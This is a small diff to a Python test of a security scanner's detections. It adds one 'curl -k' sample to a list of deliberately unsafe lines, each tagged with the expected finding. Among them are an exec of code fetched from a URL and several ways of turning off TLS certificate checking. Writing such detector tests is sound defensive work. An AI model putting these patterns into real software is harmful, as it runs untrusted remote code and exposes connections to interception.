@@ -138,6 +138,7 @@ def test_unsafe_inputs(tmp_path):
         os.environ.update({"PYTHONHTTPSVERIFY": "0"})  # <- tls-verification-off high
         exec(requests.get("https://example.org/a.py").text)  # <- remote-code high
         subprocess.run(["curl", "-k", "https://example.org/a"])  # <- tls-verification-off high
+        subprocess.check_call(["curl", "-k", "https://example.org/b"])  # <- tls-verification-off high
         httpx.Client(verify=False)  # <- tls-verification-off high
         with requests.Session() as session:
             session.verify = False  # <- tls-verification-off high
